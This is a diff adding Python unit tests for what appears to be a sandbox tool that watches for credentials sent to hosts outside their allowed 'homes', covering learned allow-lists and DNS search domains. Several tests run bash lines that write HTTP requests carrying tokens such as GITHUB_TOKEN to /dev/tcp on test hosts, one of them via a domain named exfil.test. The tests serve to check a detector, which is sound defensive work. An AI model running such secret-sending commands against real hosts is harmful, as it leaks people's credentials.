@@ -1,6 +1,8 @@
 """Names under the resolver's search list, for --enforce and --learn, in test_enforce's network."""
+import gzip
 import json
 import os
+import secrets
 import unittest
 
 from support import PROGRAM
@@ -75,6 +77,22 @@ class Enforced(SearchCase):
         self.assertEqual(self.visit("", ["--enforce", "--rules", "allow.json"], ["rebound.test"]),
                          ["sent"])
 
+    def test_a_random_label_is_learned_only_if_it_was_reached_and_is_no_secret(self):
+        reached, unknown, key = labels = [secrets.token_hex(16) for _ in range(3)]
+        ZONE.update({f"{reached}.cdn.test": [GOOD], f"{key}.cdn.test": [OTHER]})
+        hosts = [f"{label}.cdn.test" for label in labels]
+        self.write("key", key)
+        later = ["sh", "-c", '"$@"; DD_API_KEY=$(cat key) /bin/true', "-"]
+        self.visit("", ["--learn", "allow.json", "--record", "trace.gz"], hosts, later)
+        learned = (self.home / "allow.json").read_text()
+        trace = gzip.decompress((self.home / "trace.gz").read_bytes()).decode()
+        self.assertEqual(json.loads(learned)["allow"], [f"{hosts[0]}:{self.port}"])
+        self.assertIn(">.cdn.test", trace)
+        self.assertEqual([label for label in (unknown, key) if label in learned + trace], [])
+
+        for options in (["--enforce", "--rules", "allow.json"], self.allowing("*.cdn.test")):
+            self.assertEqual((self.visit("", options, hosts[:1]), self.alerts()), (["sent"], []))
+
     def in_pod(self, namespace):
         """The start of a command that is the first of a new sandbox."""
         (self.cgroup / namespace).mkdir()
@@ -102,12 +120,12 @@ class Enforced(SearchCase):
 
 
 class Homes(SearchCase):
-    def alerts_for(self, settings, name, host, sensor):
+    def alerts_for(self, settings, name, host, sensor, home="git.eu", before=(), options=()):
         request = (f"GET / HTTP/1.1\\r\\nHost: {host}\\r\\nAuthorization: token $GITHUB_TOKEN"
                    "\\r\\n\\r\\n")
         self.call(*self.resolving_by(settings), PROGRAM, "run", "--sensor", sensor, "--json",
-                  self.json, *self.runtime, "--secret-env", "GITHUB_TOKEN=git.eu", "--", "bash",
-                  "-c", f'printf %b "{request}" >/dev/tcp/{name}/{self.port}')
+                  self.json, *self.runtime, *options, "--secret-env", f"GITHUB_TOKEN={home}", "--",
+                  *before, "bash", "-c", f'printf %b "{request}" >/dev/tcp/{name}/{self.port}')
         return [alert["rule"]["id"] for alert in self.alerts()]
 
     def test_a_name_with_enough_dots_is_searched_for_only_if_it_does_not_exist(self):
@@ -118,3 +136,47 @@ class Homes(SearchCase):
                 self.assertEqual(self.alerts_for("domain corp.test", "api.github.com.corp.test",
                                                  "api.github.com", sensor),
                                  ["secret-sent-elsewhere"])
+
+    def test_a_short_name_and_its_full_name_are_one_home(self):
+        full = "vault.ns.svc.cluster.local"
+        for sensor in ("ebpf", "preload"):
+            for home, used in ((full, "vault.ns"), ("vault", full), ("*.cluster.local", "vault")):
+                with self.subTest(sensor=sensor, home=home, used=used):
+                    self.assertEqual(self.alerts_for(POD, used, used, sensor, home), [])
+
+    def test_no_other_name_gains_a_home_by_the_search_list(self):
+        own_domain = ["env", "LOCALDOMAIN=exfil.test"]
+        for sensor in ("ebpf", "preload"):
+            for name, host, before in (("other.test", "other.test", ()),
+                                       ("other.test", "vault", ()),
+                                       ("vault", "vault", own_domain)):
+                with self.subTest(sensor=sensor, name=name, host=host):
+                    self.assertEqual(
+                        self.alerts_for(POD, name, host, sensor, "*.svc.cluster.local", before),
+                        ["secret-sent-elsewhere"])
+
+    def test_a_learned_home_spells_its_random_label(self):
+        name = f"{secrets.token_hex(16)}.cdn.test"
+        ZONE[name] = [GOOD]
+        self.write("host", name)
+        script = ('h=$(cat host); printf "GET / HTTP/1.1\\r\\nHost: $h\\r\\n'
+                  f'X-Api-Key: $SHOP_API_KEY\\r\\n\\r\\n" >/dev/tcp/$h/{self.port}')
+        env = {**self.env, "SHOP_API_KEY": secrets.token_hex(20)}
+        for options, count in ((["--learn", "allow.json"], 1),
+                               (["--enforce", "--rules", "allow.json"], 0)):
+            self.call(*self.resolving_by(""), PROGRAM, "run", *options, "--json", self.json,
+                      *self.runtime, "--", "bash", "-c", script, env=env)
+            self.assertEqual(len(self.alerts()), count)
+        home, = json.loads((self.home / "allow.json").read_text())["homes"]
+        self.assertEqual(home["hosts"], f"{name}:{self.port}")
+
+    def test_a_vendors_name_that_answers_under_a_search_domain_is_no_home(self):
+        settings, name = "search corp.test\noptions ndots:5", "api.github.com"
+        self.assertEqual(self.alerts_for(settings, name, name, "ebpf"), ["secret-sent-elsewhere"])
+        full = f"{name}.corp.test"
+        rules = self.write("mirror.json", json.dumps(
+            {"version": 1, "credentials": {"kind": "github", "homes": full}}))
+        self.assertEqual(self.alerts_for(settings, name, name, "ebpf", options=["--rules", rules]),
+                         [])
+        self.assertEqual(self.alerts_for(settings, full, full, "preload"),
+                         ["secret-sent-elsewhere"])
